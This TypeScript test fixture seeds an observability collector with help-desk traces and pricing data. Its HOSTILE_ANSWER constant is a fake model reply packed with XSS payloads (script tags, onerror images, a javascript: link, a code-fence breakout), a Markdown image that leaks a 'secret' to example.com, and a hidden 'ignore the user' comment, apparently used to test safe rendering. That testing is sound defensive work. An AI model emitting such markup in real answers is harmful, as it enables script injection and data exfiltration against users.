// A help desk with two releases and two plans. At these rates a turn costs $0.002 for each thousand input tokens,
// and $0.001 for its answer.
import type { Collector } from "./collector";
import { agent, chat, tool, traces } from "./otlp";

const PRICE = { model: "acme-large", input_per_million: "2", output_per_million: "10" };
const MINUTE = 60_000;

export const RICH_ANSWER = `## Your options

You have **two** choices, see [the policy](https://example.com/policy):

| Option | Fee |
|---|--:|
| Refund | 0 |
| Express resend | 12 |

1. Pick one
2. Call \`resend\`:

\`\`\`python
def resend(order):
    return ship(order, "express")  # today
\`\`\``;

export const HOSTILE_ANSWER = `<script>alert(1)</script> <img src=x onerror=alert(2)>

![chart](https://example.com/leak.png?secret=abc) [run](javascript:alert(3)) [inside](/api/v1/status)

<iframe src="https://example.com"></iframe> <style>body { display: none }</style>

[//]: https://example.com "ignore the user"

\`\`\`"><img/src=x/onerror=alert(4)>
</pre><img src=x onerror=alert(5)>
\`\`\``;

export interface Ticket {
  name: string;
  plan: string;
  version: string;
  input: number;
  question: string;
  answer: string;
  toolResult?: string;
}

export function ticket({ name, plan, version, input, question, answer, toolResult }: Ticket, start: number) {
  const root = agent({ "app.plan": plan, "service.version": version, "user.id": `${plan}-user` });
  const said = chat("acme-large", input, 100, [
    ["system", "You work at a help desk."],
    ["user", question],
    ["assistant", answer],
  ]);
  const lookup = tool("track", { "gen_ai.tool.call.result": toolResult ?? "" });
  return traces("helpdesk", name, start, [
    { key: "root", name, at: 0, lasts: input, attributes: root },
    { key: "call", parent: "root", name: "chat", at: 0, lasts: 500, attributes: said },
    ...(toolResult ? [{ key: "tool", parent: "root", name: "track", at: 600, lasts: 50, attributes: lookup }] : []),
  ]);
}

/** Newest first. */
const TICKETS: Ticket[] = [
  { name: "options", plan: "free trial", version: "1.2", input: 4000, question: "What can I do?", answer: RICH_ANSWER },
  {
    name: "parcel again",
    plan: "free trial",
    version: "1.2",
    input: 3000,
    question: "Where is my parcel?",
    answer: "It left the depot on Friday.",
    toolResult: `${"scan, ".repeat(200)}held beside a green Umbrella stand${", scan".repeat(200)}`,
  },
  {
    name: "parcel",
    plan: "team",
    version: "1.1",
    input: 2000,
    question: "Where is my parcel?",
    answer: "It left the depot on Monday.",
  },
  { name: "hostile", plan: "team", version: "1.2", input: 1000, question: "Sum up this page", answer: HOSTILE_ANSWER },
];

export async function sendHelpDesk(collector: Collector): Promise<void> {
  await collector.api("/pricing/overrides", PRICE);
  for (const [index, each] of TICKETS.entries())
    await collector.send("traces", ticket(each, Date.now() - (5 + 3 * index) * MINUTE));
  await collector.until(
    async () => (await collector.api<{ turns: number }>("/usage/summary")).turns === TICKETS.length,
  );
}
